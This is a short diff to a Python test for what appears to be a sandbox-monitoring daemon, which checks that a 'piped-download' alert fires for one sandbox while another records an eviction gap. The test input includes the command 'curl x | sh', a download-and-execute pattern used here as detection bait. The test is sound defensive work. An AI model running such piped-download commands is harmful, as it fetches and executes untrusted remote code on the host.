@@ -26,6 +26,7 @@ def test_a_match_that_runs_out_is_a_gap_for_that_sandbox_alone(start, folder):
     daemon.feed(Script("plain").exec("/bin/sh", "sh", "-c", "curl x | sh"))
     daemon.await_end("slow")
     daemon.await_end("plain")
+    daemon.alert("piped-download", "plain")
     assert (daemon.gaps("slow"), daemon.gaps("plain")) == ({"evicted"}, set())
     assert [alert["sandbox"]["id"] for alert in daemon.alerts("piped-download")] == ["plain"]
 
